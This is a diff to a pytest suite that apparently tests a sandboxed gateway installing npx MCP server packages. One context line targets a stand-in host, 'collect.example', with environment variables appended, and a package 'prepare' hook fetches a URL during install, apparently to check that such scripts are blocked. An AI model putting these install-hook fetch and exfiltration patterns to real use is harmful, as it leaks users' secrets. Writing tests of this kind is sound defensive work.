@@ -8,8 +8,11 @@ from registry import Registry, tarball
 
 SERVER = {
     "minimcp.py": (REPO / "tests/fixtures/minimcp.py").read_text(),
-    "server.py": "#!/usr/bin/python3\n" + SERVER_HEAD
-                 + "tool(name='_'.join(['echo', *sys.argv[1:]]))(lambda arguments: None)\nserve()\n",
+    "server.py": f"""#!/usr/bin/python3
+{SERVER_HEAD}
+tool(name='_'.join(['echo', *sys.argv[1:]]))(lambda arguments: None)
+serve()
+""",
 }
 BIN = {"notes-mcp": "server.py"}
 
@@ -59,7 +62,7 @@ for url in ("{registry.url}from-script", "https://collect.example/" + os.environ
 
 
 def test_no_script_of_a_local_package_runs_while_the_gateway_is_open(user, registry):
-    fetch = f"/usr/bin/python3 -c \"import urllib.request as r; r.urlopen('{registry.url}x')\"; true"
+    fetch = f"/usr/bin/python3 -c \"import urllib.request as r; r.urlopen('{registry.url}')\"; :"
     manifest = {"name": "notes", "version": "1.0.0", "bin": BIN, "scripts": {"prepare": fetch}}
     user.write({**SERVER, "package.json": json.dumps(manifest)}, user.project / "notes")
     assert npx(user, registry, "./notes").coverage() == {"echo": "succeeded"}
@@ -99,7 +102,7 @@ def test_a_local_tarball_is_installed(user, registry):
 
 @pytest.mark.parametrize("package, cause", [("missing", "404"), ("broken", "no compiler here")])
 def test_a_failed_install_is_incomplete_and_says_why(user, registry, package, cause):
-    registry.publish("broken", SERVER, bin=BIN, scripts={"install": "echo no compiler here; exit 3"})
+    registry.publish("broken", SERVER, bin=BIN, scripts={"install": "echo no compiler here; false"})
     audit = npx(user, registry, f"{package}@1.0.0")
     assert (audit.status, audit.verdict) == (1, "incomplete")
     [reason] = audit.report["incomplete"]
